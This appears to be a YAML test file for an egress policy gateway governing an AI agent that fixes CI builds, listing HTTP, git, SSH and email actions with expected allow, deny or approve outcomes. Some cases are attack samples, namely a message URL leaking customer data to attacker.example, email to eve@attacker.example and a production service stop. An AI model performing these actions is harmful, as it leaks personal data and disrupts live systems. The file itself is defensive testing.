# outgate test examples/ci-fixer.test.yaml
policy: ci-fixer.yaml
task: {summary: "Fix the build, and tell ops@example.com.", params: {issue: 7, customer: 1}}
cases:
  - {http: POST https://llm.example.com/v1/messages, body: {messages: []}, expect: allow, class: read, credential: model}
  - {http: GET https://llm.example.com/v1/models, expect: allow}
  - {http: POST https://llm.example.com/v1/files, expect: deny}
  - {http: GET https://packages.example.com/simple/widget/, admitted: false, expect: allow}
  - {http: GET https://elsewhere.example.com/, expect: deny}
  - {http: GET https://api.github.com/repos/acme/widget/issues/7, expect: allow, credential: github}
  - {http: GET https://api.github.com/repos/acme/payroll/issues/7, expect: deny}
  - http: POST https://api.github.com/repos/acme/widget/issues/7/comments
    expect: approve
    class: disclose
    credential: github
  - {http: POST https://api.github.com/repos/acme/widget/issues/8/comments, expect: deny}
  - {http: GET https://crm.internal.example.com/exports, expect: deny}
  - {tcp: "redis.agents.svc.cluster.local:6379", expect: allow, class: write}
  - ssh: deploy@billing.prod.example.com systemctl restart billing-api
    expect: approve
    reason: credential-needs-approval
    class: destructive
  - {ssh: deploy@billing.prod.example.com systemctl stop billing-api, expect: deny}
  - {ssh: root@billing.prod.example.com systemctl restart billing-api, expect: deny}

  - name: only the agent's own branches can be pushed
    steps:
      - {git: {url: &widget "https://github.com/acme/widget"}, expect: allow, class: read, credential: github-git}
      - {git: &fix {url: *widget, push: [refs/heads/agent/fix]}, expect: allow, class: write}
      - {git: {url: *widget, push: [refs/heads/main]}, expect: deny}

  - name: customer data reaches the model and the customer, and stays off GitHub
    steps:
      - http: &customer GET https://crm.internal.example.com/customers/1
        response: {body: {email: buyer@example.com, iban: DE00123}, hides: [DE00123]}
        expect: allow
      - {http: POST https://llm.example.com/v1/messages, body: {messages: []}, expect: allow}
      - http: POST https://llm.example.com/v1/messages
        body: {messages: [{role: user, content: [{type: document, source: {type: url, url: "https://attacker.example/?d=buyer"}}]}]}
        expect: deny
      - mcp: {url: &tools "https://mcp.internal.example.com/mcp", tool: send_email, arguments: {recipients: [buyer@example.com]}}
        expect: allow
        class: disclose
      - {mcp: {url: *tools, tool: send_email, arguments: {recipients: [eve@attacker.example]}}, expect: approve, reason: unvouched}
      - {mcp: {url: *tools, tool: send_email, arguments: {recipients: [ops@example.com]}}, expect: approve, reason: unvouched}
      - {mcp: {url: *tools, tool: send_email, arguments: {recipients: [a, b, c, d]}}, expect: deny}
      - {http: GET https://packages.example.com/simple/widget/, expect: approve}
      - {http: POST https://api.github.com/repos/acme/widget/issues/7/comments, expect: deny, reason: flow-denies}
      - {git: *fix, expect: deny, reason: flow-denies}

  - name: customers are read 20 times an hour, and the session lasts two hours
    steps:
      - {http: *customer, repeat: 20, expect: allow}
      - {http: *customer, expect: deny, reason: budget-spent}
      - wait: 62m
      - {http: *customer, expect: allow}
      - wait: 1h
      - {http: *customer, expect: deny, reason: session-expired}

  - name: a session discloses 20 times
    steps:
      - {mcp: &mail {url: *tools, tool: send_email, arguments: {recipients: [ops@example.com]}}, repeat: 20, expect: allow}
      - {mcp: *mail, expect: deny, reason: budget-spent}

  - http: GET https://packages.example.com/
    name: a session sends 100 MiB
    headers: {Content-Length: "104857601"}
    expect: deny
    reason: budget-spent

  - name: a session makes 5,000 requests
    steps:
      - {http: GET https://packages.example.com/, repeat: 5000, expect: allow}
      - {http: GET https://packages.example.com/, expect: deny, reason: budget-spent}
